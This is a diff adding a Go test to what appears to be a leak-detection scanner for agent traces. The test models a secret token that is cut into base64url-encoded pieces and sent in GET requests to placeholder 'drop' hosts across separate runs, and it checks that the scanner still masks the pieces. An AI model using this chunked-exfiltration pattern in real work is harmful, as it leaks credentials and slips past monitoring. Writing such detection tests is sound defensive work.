@@ -303,3 +303,24 @@ func TestAShortPieceThatFillsALeaksGapNeverShows(t *testing.T) {
 		t.Errorf("the output shows %s: %v", last, err)
 	}
 }
+
+func TestALeakTooThinToCiteIsStillMasked(t *testing.T) {
+	r := rand.New(rand.NewPCG(1, 1))
+	secret := "eyJhbGciOiJIUzI1NiIsInR5cCI6IkpXVCJ9.eyJzdWIiOiJiaWxsaW5nIn0." + randomText(r, alphanumerics, 123)
+	var events []*trace.Event
+	for range 15 {
+		events = flow(events, readsSecret(randomText(r, alphanumerics, 32)))
+	}
+	events = flow(events, readsSecret(secret))
+	var last string
+	for n, piece := range cut(secret, 4) {
+		last = decodetest.Named("base64url").Of(piece)
+		e := get("https://drop%d.example/p?%s=%s", n, randomText(r, "abcdefghijklmnopqrstuvwxyz", 4), last)
+		e.RunID = fmt.Sprint("errand-", n)
+		events = append(events, e)
+	}
+	output, err := json.Marshal(enginetest.Scan(enginetest.Config(), events...).Records)
+	if err != nil || strings.Contains(string(output), last) {
+		t.Errorf("the output shows %s: %v", last, err)
+	}
+}
